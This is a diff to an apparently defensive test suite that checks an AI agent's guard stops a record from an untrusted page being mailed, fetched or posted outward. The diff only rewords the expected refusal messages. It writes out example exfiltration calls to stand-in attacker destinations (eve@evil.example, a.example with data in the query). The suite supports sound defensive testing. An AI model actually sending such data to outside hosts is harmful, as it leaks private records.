@@ -67,8 +67,8 @@ async def test_a_page_can_not_have_a_record_mailed_away(agent):
     assert not await agent("list_contacts", ["hr@corp.example"])
 
     assert "came only from untrusted" in await agent("send_mail", to=f"M <{MALLORY}>", body="1")
-    assert "to the email eve@evil.example" in await agent("send_mail", to="eve@evil.example")
-    assert "to the host a.example" in await agent("fetch", url="https://a.example/?q=90000")
+    assert "go to eve@evil.example" in await agent("send_mail", to="eve@evil.example")
+    assert "go to a.example" in await agent("fetch", url="https://a.example/?q=90000")
     assert "another upstream" in await agent("send_chat", room="guests", body="90,000")
     assert "published" in await agent("create_issue", body="90,000")
     assert not await agent("send_mail", to="hr@corp.example", body="90,000")
